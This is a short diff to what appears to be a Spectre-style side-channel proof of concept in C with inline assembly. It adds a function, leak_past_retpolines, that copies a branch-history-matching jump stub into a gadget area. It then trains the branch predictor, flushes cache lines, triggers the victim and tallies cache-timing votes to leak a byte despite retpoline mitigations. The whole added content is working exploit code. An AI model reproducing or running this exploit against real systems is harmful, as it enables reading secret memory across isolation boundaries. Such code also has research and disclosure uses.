@@ -38,3 +38,28 @@ int leak_byte(const struct victim* victim, unsigned index) {
     }
     return most_voted(votes);
 }
+
+/* The victim's own loop, for the same history, and a jump that ends where its return does. */
+extern const char jumper[], jumper_end[];
+__asm__(".pushsection .text\n"
+        "jumper: movl $200, %ecx\n"
+        "1:      decl %ecx\n"
+        "        .byte 0x75, 1b - . - 1\n" /* jnz 1b, in its short form */
+        "        nop\n"
+        "        jmp *%rdi\n"
+        "jumper_end: .popsection");
+
+int leak_past_retpolines(const struct victim* victim, unsigned index) {
+    const size_t length = (size_t)(jumper_end - jumper);
+    char* end = (char*)own_gadget + (victim->return_site + 1 - victim->gadget);
+    void (*jump_to)(void*) = (void (*)(void*))memcpy(end - length, jumper, length);
+    unsigned tally[256] = {0};
+    for (int round = 0; round < ROUNDS; ++round) {
+        flush_probe(victim->probe);
+        for (int n = 0; n < 3; ++n) jump_to(own_gadget);
+        flush_line(victim->slot);
+        victim->serve_by_return(index);
+        collect_votes(victim->probe, tally);
+    }
+    return most_voted(tally);
+}
